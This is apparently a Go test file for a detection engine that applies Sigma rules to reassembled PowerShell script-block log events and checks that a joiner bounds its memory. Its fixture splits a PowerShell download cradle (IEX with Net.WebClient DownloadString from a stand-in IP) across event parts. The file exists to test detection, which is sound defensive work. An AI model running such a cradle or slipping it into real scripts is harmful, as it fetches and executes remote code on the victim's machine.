package detect

import (
	"fmt"
	"reflect"
	"testing"

	"exhibit/bundle"
	"exhibit/internal/detect/checks"
	"exhibit/internal/detect/sigma"
	"exhibit/internal/evidence/collection"
	"exhibit/verifier/derive"
)

func TestTheSizeOfABatchOfScriptsChangesNothing(t *testing.T) {
	const scripts = 300
	var records []bundle.Record
	for i := range 2 * scripts {
		text := []string{"IEX (New-Object Net.WebClient).Down", fmt.Sprintf("loadString('http://192.0.2.1/%d')", i)}[i/scripts]
		records = append(records, bundle.Record{Kind: "windows-event", Position: "line 1", Fields: []bundle.Field{
			{Name: "EventID", Value: "4104"}, {Name: "Channel", Value: "Microsoft-Windows-PowerShell/Operational"},
			{Name: "ScriptBlockId", Value: bundle.Text(fmt.Sprint(i % scripts))}, {Name: "MessageNumber", Value: bundle.Text(fmt.Sprint(1 + i/scripts))},
			{Name: "MessageTotal", Value: "2"}, {Name: "ScriptBlockText", Value: bundle.Text(text)},
		}})
	}
	sift := func() ([][]int, *Census) {
		files := []*collection.Records{collection.Hold(records[:100]), nil, collection.Hold(records[100:])}
		kept, census, err := Sieve{Rules: sigma.Builtin(), Policy: derive.Released()}.Sift(t.Context(), files, false)
		if err != nil {
			t.Fatal(err)
		}
		return kept, census
	}
	want, _ := sift()
	defer func(parts int, weight int64) { roundParts, batchWeight = parts, weight }(roundParts, batchWeight)
	roundParts, batchWeight = 70, 2000
	got, census := sift()
	if !reflect.DeepEqual(got, want) || len(census.Matches) == 0 || len(got[0])+len(got[2]) > scripts {
		t.Errorf("kept %v, want %v; %d families", got, want, len(census.Matches))
	}
	for _, n := range census.Matches {
		if n != scripts {
			t.Errorf("a rule matched %d of %d scripts", n, scripts)
		}
	}
}

func TestAJoinerGivesEveryPartOnceAndHoldsFew(t *testing.T) {
	const parts = 200_000
	for name, next := range map[string]func(i int) checks.Part{
		"scripts that never end": func(i int) checks.Part { return checks.Part{Script: checks.Key(i), Number: 1, Total: 2} },
		"one endless script":     func(i int) checks.Part { return checks.Part{Number: uint32(i + 1), Total: 1 << 31} },
		"one part over and over": func(int) checks.Part { return checks.Part{Number: 1, Total: 2} },
	} {
		given := 0
		j := checks.Joiner{Take: func(script []checks.Part) { given += len(script) }}
		for i := range parts {
			j.Add(next(i))
		}
		held := parts - given
		if j.Finish(); given != parts || held > 1<<16 {
			t.Errorf("%s: %d parts were given, and %d held", name, given, held)
		}
	}
}
